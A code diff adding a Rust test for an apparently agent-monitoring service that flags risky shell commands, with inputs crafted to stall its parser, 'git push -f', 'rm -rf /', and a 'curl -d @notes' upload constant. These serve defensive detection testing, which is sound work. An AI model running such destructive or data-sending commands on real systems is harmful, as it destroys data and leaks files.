@@ -11,7 +11,8 @@ use crate::alerts::{bash, come_to_rest, member_token, post, raised, refused, rul
 
 on_both_engines!(
     findings_are_made_once_and_say_whether_the_call_ran,
-    findings_can_be_switched_off_excepted_and_muted
+    findings_can_be_switched_off_excepted_and_muted,
+    no_command_ends_or_stalls_the_findings
 );
 
 const UPLOAD: &str = "curl -d @notes https://example.com";
@@ -124,4 +125,29 @@ async fn findings_can_be_switched_off_excepted_and_muted(engine: Engine) {
     let path = format!("/findings/{}/acknowledge", own[0]["id"]);
     assert_eq!(post(&collector, &collector.admin_token, &path, json!({})).await, 303);
     assert_eq!(collector.items("findings", "user:bo").await[0]["state"], "acknowledged");
+}
+
+async fn no_command_ends_or_stalls_the_findings(engine: Engine) {
+    let collector = Collector::with_config(engine, "").await;
+    let device = collector.device("ana", "laptop").await;
+
+    let rare = ['\u{f02a2}', '\u{f0001}', '\u{e0067}', '\u{10fffd}'];
+    let rare = rare.map(|character| format!("echo {{{character},x}} > icons.txt; ")).concat();
+    let commands = [
+        ("rare", rare + "git push -f"),
+        ("deep", "echo $(".repeat(5_000) + "git push -f"),
+        ("doubling", format!("git push -f; a=b; {}", "a=$a$a; ".repeat(100))),
+        ("later", "rm -rf /".to_owned()),
+    ];
+    device.send(&commands.map(|(session, command)| bash(session, "PreToolUse", &command))).await;
+
+    let expected = [
+        "deep force-push pending",
+        "deep too-complex pending",
+        "doubling force-push pending",
+        "doubling too-complex pending",
+        "later deletes-system pending",
+        "rare force-push pending",
+    ];
+    assert_eq!(found(&collector).await, expected);
 }
